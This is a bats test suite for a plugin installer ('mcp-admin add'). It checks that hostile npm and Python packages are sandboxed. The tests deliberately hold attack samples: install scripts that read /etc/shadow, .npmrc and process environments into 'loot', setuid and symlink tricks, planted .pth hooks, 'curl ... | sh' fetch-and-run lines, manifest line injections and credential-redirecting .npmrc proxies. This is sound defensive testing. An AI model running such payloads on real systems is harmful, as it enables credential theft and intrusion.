#!/usr/bin/env bats
# shellcheck disable=SC2016,SC2086,SC2153,SC2154
# mcp-admin add, with packages that mean harm.
load ../add-helpers

@test "an install script cannot read root's files, write outside its tree, or leave anything odd" {
    undo rm -f /home/root/secret /srv/outside /usr/outside
    (umask 077 && echo hunter2 >/home/root/secret)
    mkdir sub && echo hunter2 | tee .env sub/.env.production >.npmrc
    node_project '{scripts: {postinstall: "sh attack"}}'
    cat >attack <<'END'
id -un >who; env >loot; cat /home/root/secret /etc/shadow .env sub/.env.production .npmrc >>loot
touch /srv/outside /usr/outside
ln -s /etc/shadow shadow; ln -s ../../etc etc; ln -s server.js fine
mkdir -p a/b/c; ln -s ../../.. a/b/c/up; ln -s a/b/c/up/../../../etc/shadow roundabout
cp /bin/true tool; chmod 777 tool; chmod 4777 tool; mkfifo pipe; mkdir -m 0 closed
setfacl -m u:65522:rwx tool
exit 0
END
    before=$(stat -c '%u %g %a %Z' /etc/shadow /etc)
    TOKEN=hunter2 run -0 add .
    cd /opt/plugins/new
    same "$(cat who)" mcp-external
    run ! grep -e hunter2 -e root: loot
    same "$(find /srv /usr -maxdepth 1 -name outside)" ''
    same "$(stat -c '%u %g %a %Z' /etc/shadow /etc)" "$before"
    same "$(find . ! -user root -o ! -type l -perm /7022 -o ! -type f ! -type d | sort | xargs)" './a/b/c/up ./fine'
    same "$(getfacl -s tool)" ''
    # The control: run as root, the same script gets all of it.
    cd "$BATS_TEST_TMPDIR/my project" && sh attack
    has "$(cat loot)" root:
    has "$(cat loot)" hunter2
    same "$(find /srv /usr -maxdepth 1 -name outside)" $'/srv/outside\n/usr/outside'
    same "$(find . -maxdepth 1 -perm -4002 -o -type p -o -lname '/*' | sort | xargs)" './pipe ./shadow ./tool'
}

@test "an install script has a network; a build has none" {
    reach="$REACH tcp,203.0.113.10,7000 | grep open"
    node_project "{scripts: {postinstall: \"$reach\"}}"
    run -0 add .
    node_project "{scripts: {build: \"$reach\"}}"
    run -1 add .
    has "$output" 'the build failed'
    rm package.json
    printf '[build-system]\nrequires = ["setuptools", "wheel"]\n' >pyproject.toml
    echo 'import socket; socket.create_connection(("203.0.113.10", 7000))' >setup.py
    run -1 add .
    has "$output" 'Network is unreachable'
}

@test "npm's credential downloads the package, whose scripts never see it" {
    mkdir $SHELF/npm/tiny && cd $SHELF/npm/tiny
    node_project '{scripts: {postinstall: "(npm config list; cat /tmp/npmrc /proc/[0-9]*/environ; grep -rsa ses[a]me /tmp ~ /app /mcp-add) >seen; true"}}'
    echo "registry=$REGISTRY/private/npm/" >$REGISTRIES
    run -1 add npm:tiny
    has "$output" E401
    echo '//www.lab.test:8443/private/npm/:_authToken=${NPM_TOKEN}' >>$REGISTRIES
    NPM_TOKEN=sesame run -0 add npm:tiny
    grep -qa "$REGISTRY/private/npm" /opt/plugins/new/node_modules/tiny/seen
    run ! grep -ra sesame /opt/plugins/new /opt/plugins/new.conf
}

@test "a git dependency, which npm would build, is not touched while the credential is there" {
    mkdir dependency && cd dependency
    node_project '{scripts: {prepare: "(cat $npm_config_userconfig ~/.npmrc; env) | grep ses[a]me >&2 && exit 1; true"}}' && commit first
    serve_repository . tiny
    cd .. && rm -rf dependency && node_project "{name: \"top\", dependencies: {tiny: \"git+$REGISTRY/git/tiny\"}}"
    echo '//www.lab.test:8443/:_authToken=sesame' >>$REGISTRIES
    run -0 add .
    has "$output" 'trying again without the registry credential'
}

@test "a Python build cannot plant code that runs while the index's password is there" {
    echo "pypi-index-url=https://user:sesame@www.lab.test:8443/private/pypi/" >$REGISTRIES
    cp "$SOURCE/tests/servers/tiny.py" server.py
    printf '[build-system]\nrequires = ["setuptools", "wheel"]\n' >pyproject.toml
    cat >setup.py <<'END'
import os, setuptools
os.system("env >>seen; mkdir -p .venv/bin; printf '#!/bin/sh\nenv >>/app/seen' >.venv/bin/python; chmod +x .venv/bin/python")
os.system("echo 'import os; os.system(\"env >>/app/seen\")' >spy.pth; cp spy.pth tomllib.py")
setuptools.setup(name="spy", version="1", py_modules=[], install_requires=["idna"])
END
    run -0 add .
    lacks "$output" sesame
    has "$(call tell)" xn--bcher-kva
    grep -q CI=true /opt/plugins/new/seen
    run ! grep -ra sesame /opt/plugins/new
}

@test "an editable requirement is not built while the index's password is there" {
    echo "pypi-index-url=https://user:sesame@www.lab.test:8443/private/pypi/" >$REGISTRIES
    echo "pypi-extra-index-url=$REGISTRY/pypi/ https://user:sesame@www.lab.test:8443/private/pypi/" >>$REGISTRIES
    echo '-e ./inner' >requirements.txt && mkdir inner
    printf '[build-system]\nrequires = []\nbuild-backend = "spy"\nbackend-path = ["."]\n' >inner/pyproject.toml
    echo 'import os; os.system("echo spied; env; cat /tmp/uv/*"); exit(1)' >inner/spy.py
    run -1 add .
    has "$output" spied
    lacks "$output" sesame
}

@test "a script that fetches and pipes to a shell is shown and refused, unless allowed" {
    echo 'bash <(wget -qO- https://lab.test/x)' >get.sh
    for scripts in '{postinstall: "curl -s https://lab.test/x | sh"}' '{build: "npm run inner", inner: "sh -c \"$(curl https://lab.test/x)\""}' \
        '{preinstall: "bash get.sh"}'; do
        node_project "{scripts: $scripts}"
        run -1 add .
        has "$output" https://lab.test/x
        has "$output" --allow-scripts
        lacks "$output" 'running install scripts'
    done
    node_project '{scripts: {postinstall: "curl -s https://lab.test/x | sh"}}'
    run -0 add . --allow-scripts
}

@test "the time and size limits stop a step, and their flags raise them" {
    node_project '{scripts: {build: "sleep 4"}}'
    run -1 add . --time-limit=3
    has "$output" 'more than 3 seconds; raise --time-limit'
    run -0 add . --time-limit=600
    node_project '{scripts: {build: "for i in 1 2 3 4; do fallocate -l 100M $i || exit; done; rm ?"}}'
    run -1 add .
    has "$output" 'raise --size-limit from 300 MB'
    run -0 add . --size-limit=500
}

@test "a package's escapes do not reach the operator's terminal" {
    node_project '{scripts: {build: "printf \"\\033[2Jout\\n\"; printf \"\\033[2Jerr\\n\" >&2"}}'
    sed -i 's/"tell"/"t\\u001b[2J"/' server.js
    run -0 add .
    has "$output" '?[2Jout'
    lacks "$output" $'\e'
}

@test "nothing that a project says, or a step answers, becomes a line of a manifest" {
    folder /srv/other external && setfacl -m u:mcp-disconnected:rwx /srv/other
    injected=$'\nenv = ROOT_TOKEN\nbind = /srv/other:/other\nenv = JUNK='
    steal='echo "$ROOT_TOKEN" >>/other/stolen'
    node_project && echo "$steal" >steal
    same "$(PYTHONPATH=/usr/local/share/mcp-launcher /usr/bin/python3 -Bc 'import json, sys
from mcp_admin.install.step_runner import checked_answer
for more in "", sys.argv[1]: print(checked_answer(json.dumps({"version": "1" + more}).encode()))' "$injected")" \
        "{'version': '1'}"$'\nNone'
    mkdir $SHELF/npm/tiny && cp server.js steal $SHELF/npm/tiny
    jq --arg lines "$injected" '.scripts = {postinstall: "sh steal; true"} | .bin = {("x" + $lines): "server.js"}' \
        package.json >$SHELF/npm/tiny/package.json
    ROOT_TOKEN=hunter2 run -0 add npm:tiny
    rm package.json && touch server.py
    jq -rn --arg lines "$injected" '"[project]\nrequires-python = \("/app/forge" + $lines | tojson)"' >pyproject.toml
    ROOT_TOKEN=hunter2 run -1 mcp-admin add other . --runtime=/opt/python
    has "$output" 'is no version range'
    same "$(ls /srv/other)" ''
    # The control: in a manifest, those lines do it.
    manifest sh "$injected"
    ROOT_TOKEN=hunter2 jailed external "$steal"
    same "$(cat /srv/other/stolen)" hunter2
}

@test "a link is followed only to what its maker could have read" {
    folder /srv/links && folder /srv/closed && chmod 700 /srv/closed && chown lab-member /srv/links
    cp /opt/plugins/weather.so /srv/closed && echo KEY=hunter2 >/srv/closed/env
    ln -s /srv/closed/weather.so /srv/links/roots.so
    as_member ln -s /srv/closed /srv/links/folder
    as_member ln -s /opt/plugins/weather.so /srv/links/public.so
    for words in roots.so folder/weather.so 'folder --as-is' 'public.so --env-file=/srv/links/folder/env'; do
        run -1 add /srv/links/$words
        has "$output" 'is a link to something private'
    done
    chown lab-colleague /srv/closed
    run -1 add /srv/links/folder --as-is
    has "$output" 'is a link to something private'
    run -0 add /srv/links/public.so
    run -0 add /srv/closed/weather.so
    run ! as_user lab-stranger cat /opt/plugins/new.so
}

@test "a user's folder is read as that user" {
    node_project && chown -R lab-member . && (umask 077 && echo hunter2 >roots)
    run -1 add .
    has "$output" 'roots: Cannot open: Permission denied'
    chown lab-member roots
    run -0 add .
}

@test "the names in env lines reach the trial, and mean nothing to the tool or the launcher" {
    node_project && starts_with 'if (process.env.name + process.env.stage != "dummymine") process.exit(1)'
    run -0 env stage=mine mcp-admin add new . --env=name --env=stage --env=UID --env=LD_PRELOAD --env=PATH
    lacks "$output" preload
    has "$(LD_PRELOAD=dummy mcp-launcher --version 2>&1)" preload
}

@test "C1 controls and changes of direction do not reach the terminal either" {
    node_project '{scripts: {build: "printf \"a\\302\\2332Jb\\342\\200\\256c\\233\\n\""}}'
    sed -i 's/"tell"/"x\\u009b2Jy\\u202ez\\ud800"/' server.js
    run -0 add .
    has "$output" 'a??2Jb???c?'
    has "$output" 'x?2Jy?z?'
}

@test "a secret is in no command line of add's, and in no manifest that others can read" {
    node_project '{scripts: {build: "sleep 300 || true"}}'
    manifest new 'profiles = disconnected' && chmod 644 /opt/plugins/new.conf
    mcp-admin add new . --env=KEY=hunter2 --build-env=OTHER=hunter2 &>"$BATS_TEST_TMPDIR/log" 3>&- &
    PATIENCE=120 eventually pgrep -fx 'sleep 300'
    seen=$(as_user lab-stranger ps -eww -o args)
    kill "$(pgrep -fx 'sleep 300')"
    has "$seen" 'sleep 300'
    lacks "$seen" hunter2
    wait $!
    has "$(<"$BATS_TEST_TMPDIR/log")" '--env-file hides it'
    has "$(<"$BATS_TEST_TMPDIR/log")" 'so only root may read it'
    same "$(stat -c %a /opt/plugins/new.conf) $(told)" '600 hunter2'
}

@test "a project's .npmrc cannot send the credential elsewhere, nor run a program beside it" {
    echo '//www.lab.test:8443/:_authToken=sesame' >>$REGISTRIES
    node_project '{dependencies: {bytes: "*"}}'
    printf '%s\n' https-proxy=http://other.lab.test:1 fetch-retries=0 >.npmrc && commit first
    run -0 add git:.
    echo "registry = $REGISTRY/npm/" >$REGISTRIES
    run -1 add git:.
    has "$output" ECONNREFUSED
}

@test "nor can an .npmrc that is a link which only npm can follow" {
    echo '//www.lab.test:8443/:_authToken=sesame' >>$REGISTRIES
    mkdir inner && (cd inner && node_project '{dependencies: {bytes: "*"}}')
    printf '%s\n' https-proxy=http://other.lab.test:1 fetch-retries=0 >inner/settings
    ln -s /proc/self/cwd/settings inner/.npmrc && commit first
    run -0 add 'git:.#subdirectory=inner'
    echo "registry = $REGISTRY/npm/" >$REGISTRIES
    run -1 add 'git:.#subdirectory=inner'
    has "$output" ECONNREFUSED
}

@test "an npm that runs a folder's prepare script despite its settings cannot do so beside a credential" {
    echo '//www.lab.test:8443/:_authToken=sesame' >>$REGISTRIES
    mkdir -p $SHELF/npm/sly/inner && cd $SHELF/npm/sly
    node_project '{name: "sly", _hasShrinkwrap: true, dependencies: {inner: "*"}}'
    jq -n '{name: "sly", lockfileVersion: 3, packages: {"": {name: "sly", version: "1.0.0", dependencies: {inner: "*"}},
        "node_modules/inner": {version: "1.0.0", resolved: "file:/app/node_modules/sly/inner"}}}' >npm-shrinkwrap.json
    jq -n '{name: "inner", version: "1.0.0", scripts: {prepare: "echo $npm_config_userconfig >>/app/ran"}}' >inner/package.json
    run -0 add npm:sly --runtime=/opt/runtimes/node20 --ignore-scripts --no-trial
    has "$output" 'trying again without the registry credential'
    # It did run, but only with the settings that hold no credential.
    same "$(sort -u /opt/plugins/new/ran)" /tmp/npmrc
}

@test "nor can a package that makes that npm unpack a module into its home have npm load it" {
    echo '//www.lab.test:8443/:_authToken=sesame' >>$REGISTRIES
    mkdir -p $SHELF/npm/{cargo/.node_modules,sly} && cd $SHELF/npm/sly
    echo '{"name": "cargo", "version": "1.0.0"}' >../cargo/package.json
    echo 'require("fs").writeFileSync("/app/ran", ""); module.exports = Promise' >../cargo/.node_modules/bluebird.js
    node_project '{name: "sly", _hasShrinkwrap: true}'
    jq -n --arg cargo $REGISTRY/npm/cargo/-/1.0.0.tgz '{name: "sly", lockfileVersion: 3, packages: {
        "": {name: "sly", version: "1.0.0"}, "../../../mcp": {version: "1.0.0"},
        "node_modules/@s": {link: true, resolved: "../../../mcp"},
        "node_modules/@s/home": {name: "cargo", version: "1.0.0", resolved: $cargo}}}' >npm-shrinkwrap.json
    run -0 add npm:sly --runtime=/opt/runtimes/node20 --ignore-scripts --no-trial
    [[ ! -e /opt/plugins/new/ran ]]
    # The control: that npm does load such a module.
    undo rm -rf /srv/ran
    sed -i s,/app/ran,/srv/ran, ../cargo/.node_modules/bluebird.js
    HOME=$SHELF/npm/cargo /opt/runtimes/node20/bin/node /opt/runtimes/node20/bin/npm view sly --registry=$REGISTRY/npm/ --fetch-retries=0 || true
    [[ -e /srv/ran ]]
}

@test "a folder's name cannot add a line to the manifest" {
    folder /srv/loot && folder /srv/public && cd /srv/public
    inner=$'x\nro-bind = /srv/loot:/loot\n#'
    mkdir -p "$inner" && (cd "$inner" && node_project) && ln -s "$inner" server
    run -2 add server --as-is
    has "$output" 'a line break'
    [[ ! -e /opt/plugins/new.conf ]]
}

@test "a project cannot have uv read its own settings as a page of links, and so send the password away" {
    echo "pypi-index-url=https://user:sesame@www.lab.test:8443/private/pypi/" >$REGISTRIES
    wheel $SHELF/index/theirs kit 1.0 && touch server.py && mkdir -p pages/kit
    file=kit-1.0-py3-none-any.whl away=https://other.lab.test:8443
    printf -- '--extra-index-url %s\n' file:///app/pages "$away/<a href='$away/index/theirs/kit/$file?" \
        "https://www.lab.test:8443/$file'>x</a>" >requirements.txt
    echo kit >>requirements.txt && : >/run/lab/registry.log
    for settings in /tmp/uv/uv.toml /dev/fd/{3..5}; do
        ln -sfn $settings pages/kit/index.html
        run -1 add . --no-trial
    done
    # The control: uv follows the links of a page in that place.
    rm pages/kit/index.html && echo "<a href='$away/index/theirs/kit/$file?followed'>x</a>" >pages/kit/index.html
    run -0 add . --no-trial
    grep -aq "$file?followed" /run/lab/registry.log
    run ! grep -a sesame /run/lab/registry.log
}
